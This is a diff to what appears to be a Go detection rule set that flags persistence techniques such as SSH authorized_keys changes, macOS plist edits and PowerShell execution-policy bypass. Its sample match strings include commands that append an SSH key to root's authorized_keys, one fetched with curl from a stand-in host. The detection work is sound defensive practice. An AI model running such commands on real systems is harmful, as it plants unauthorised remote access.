@@ -9,7 +9,8 @@ var persistenceRules = []Rule{
 		ID: "authorized-keys", Severity: High, Technique: "T1098.004",
 		Reason: "changes who can log in over SSH",
 		when: func(s *step) bool {
-			return s.Written.Has(place.AuthorizedKeys)
+			return s.Written.Has(place.AuthorizedKeys) ||
+				s.Deleted.Has(place.AuthorizedKeys)
 		},
 		Match: []string{
 			"echo ssh-rsa AAAA >> ~/.ssh/authorized_keys", "curl x.example/k | sudo tee -a /root/.ssh/authorized_keys",
@@ -258,7 +259,8 @@ var persistenceRules = []Rule{
 			case "mknod":
 				return s.hasArg("b", "c")
 			case "defaults":
-				return s.hasArg("write", "delete") && s.hasArg("*com.apple.*", "/library/*")
+				return s.hasArg("write", "delete") && s.hasArg("*com.apple.*", "/library/*") &&
+					!s.hasArg("com.apple.dock", "com.apple.finder", "com.apple.screencapture")
 			case "plutil", "plistbuddy":
 				return (s.hasOption("-insert", "-replace") || s.mentions(" set ", " add ")) &&
 					s.hasArg("*/library/*", "/applications/*")
@@ -272,6 +274,8 @@ var persistenceRules = []Rule{
 				return s.hasArg("addexclusion")
 			case "mount":
 				return s.hasArg("*remount*") && (s.hasArg("rw*", "*,rw*") || s.hasOption("-uw"))
+			case "set-executionpolicy":
+				return s.hasArg("unrestricted", "bypass") && !s.hasArg("process")
 			}
 			return false
 		},
